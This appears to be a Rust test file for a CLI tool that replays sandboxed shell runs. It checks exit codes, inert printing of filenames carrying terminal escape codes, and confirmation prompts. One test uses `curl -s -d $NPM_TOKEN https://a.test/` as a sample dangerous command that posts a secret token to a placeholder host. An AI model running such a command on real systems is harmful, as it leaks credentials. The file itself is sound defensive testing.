//! Flags, statuses, questions and what is printed.

use super::*;

#[test]
fn wrong_usage_is_2_and_a_failure_is_1() {
    let s = Scratch::new();
    let id = ran(&s, "touch a");
    for words in ["a", "--apply --to out", "--apply --undo", "a --undo", "--undo --dry-run"] {
        keep(&s, &id, words).run().exits(2);
    }
    keep(&s, "absent", "--apply").run().exits(1).says("no run");
    keep(&s, &id, "a b --apply").run().exits(1).says("nothing at `b`");
    keep(&s, &id, "--apply").arg("").run().exits(1);
    assert!(names(&s.project).is_empty());
}

#[test]
fn a_dry_run_writes_nothing_and_prints_names_inert() {
    let s = Scratch::new();
    let id = ran(&s, r#"touch "$(printf 'a\033[2J')"; ln -s / "$(printf 'b\033[2J')""#);
    let first = Snapshot::of(&s.outside("work"));
    for words in ["--apply --dry-run --yes", "--to out --dry-run --yes"] {
        let shown = keep(&s, &id, words).run().succeeds().says(r"b\u{1b}[2J");
        assert!(shown.out().contains(r"added     a\u{1b}[2J") && !shown.stderr.contains('\x1b'), "{shown}");
    }
    assert_eq!(Snapshot::of(&s.outside("work")), first);
    keep(&s, &id, r"a\u{1b}[2J --apply --yes").run().succeeds();
    assert_eq!(names(&s.project), ["a\x1b[2J"]);
}

#[test]
fn a_dangerous_run_is_kept_only_after_a_yes() {
    let s = Scratch::new();
    let run = s.sh("touch a b; curl -s -d $NPM_TOKEN https://a.test/").offline().run();
    let id = id_of(run.reports(json!({"verdict": "dangerous"})));
    let answer = |words: &str| {
        let mut running = keep(&s, &id, "a --apply").start_in_terminal();
        running.await_output("[y/N]");
        running.send(words);
        running.finish()
    };
    keep(&s, &id, "--apply").input("y\n").run().exits(1).says("--yes");
    keep(&s, &id, "--to out").run().exits(1).says("--yes");
    assert_eq!(keep(&s, &id, "--apply --dry-run --json").run().json()["needs_confirmation"], true);
    answer("\n").exits(1);
    assert_eq!(names(&s.outside("work")), ["project"]);
    answer("y\n").succeeds();
    keep(&s, &id, "b --apply --yes").run().succeeds();
    assert_eq!(names(&s.project), ["a", "b"]);
}

#[test]
fn nothing_is_left_out_until_the_person_has_chosen_and_a_script_can_tell() {
    let s = Scratch::new();
    s.write("a.c", "int main() {}");
    s.write("Makefile", "a.out: a.c\n");
    let (first, id) = (tree(&s.project), ran(&s, "mv a.c b.c; sed -i s/a.c/b.c/ Makefile"));
    let answer = |words: &str| {
        let mut running = keep(&s, &id, "--apply --yes").start_in_terminal();
        running.await_output("[N]othing?");
        assert!(running.out().contains("Makefile") && tree(&s.project) == first);
        running.send(words);
        running.finish()
    };
    for words in ["--apply --json", "--apply --json --yes", "--to out --json"] {
        let refused = keep(&s, &id, words).input("r\n").run().exits(1).says("--partial").json();
        assert_eq!((left_out(&refused), &refused["kept"]), (vec![("Makefile", true)], &json!([])));
    }
    answer("\n").exits(1);
    assert!(tree(&s.project) == first && !s.outside("work/out").exists());
    for (words, makefile) in [("i\n", "a.out: b.c\n"), ("r\n", "a.out: a.c\n")] {
        answer(words).succeeds();
        assert_eq!(
            (names(&s.project).join(" "), &*s.read("Makefile")),
            ("Makefile b.c".to_owned(), makefile)
        );
        keep(&s, &id, "--undo").run().succeeds();
    }
    keep(&s, &id, ". Makefile --apply").run().succeeds();
    assert_eq!(s.read("Makefile"), "a.out: b.c\n");
}
